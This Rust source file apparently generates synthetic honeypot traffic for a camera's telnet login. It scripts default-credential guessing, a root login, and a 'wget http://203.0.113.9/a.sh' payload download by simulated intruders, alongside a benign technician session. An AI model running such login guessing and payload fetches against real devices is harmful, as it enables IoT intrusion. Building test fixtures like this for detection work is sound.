//! The synthetic day of a camera's login prompt: three scripts, and a technician.

use super::packets::{ends, ethernet};
use super::talk::*;

const PROMPT: &str = "cam login: ";

fn enter(talk: Talk, line: &str, answer: &str) -> Talk {
    let talk = talk.client().after_ms(400).say(line).say("\r\n");
    talk.server().say(line).say("\r\n").say(answer)
}

fn enter_unseen(talk: Talk, line: &str, answer: &str) -> Talk {
    let talk = talk.client().after_ms(400).say(line).say("\r\n");
    talk.server().say("\r\n").say(answer)
}

fn log_in(talk: Talk, user: &str, password: &str, answer: &str) -> Talk {
    enter_unseen(enter(talk, user, "Password: "), password, answer)
}

fn refused(tries: &[(&str, &str)]) -> Talk {
    let refusal = format!("Login incorrect\r\n{PROMPT}");
    let try_one = |talk, &(user, password): &(&str, &str)| log_in(talk, user, password, &refusal);
    tries
        .iter()
        .fold(Talk::echoing().server().say(PROMPT), try_one)
}

fn intruder(tries: &[(&str, &str)], file: &str) -> Talk {
    let talk = log_in(refused(tries), "root", "lens2048", "# ");
    let talk = enter(talk, "cat /proc/mounts", "rootfs / rootfs rw 0 0\r\n# ");
    enter(talk, &format!("wget http://203.0.113.9/{file}"), "# ")
}

fn technician() -> Talk {
    let talk = log_in(refused(&[]), "service", "Wren-4410", "$ ");
    let talk = enter(talk, "su", "Password: ");
    let talk = enter_unseen(talk, "lens2048", "# ");
    enter(talk, "reboot", "")
}

pub fn honeypot() -> Vec<u8> {
    let visits = [
        (
            "198.51.100.7:50112",
            refused(&[("admin", "admin"), ("root", "12345")]),
        ),
        (
            "198.51.100.23:41870",
            intruder(&[("root", "12345")], "a.sh"),
        ),
        ("203.0.113.80:33004", intruder(&[], "b.sh")),
        ("192.0.2.10:40001", technician()),
    ];
    super::one_after_another(visits)
}
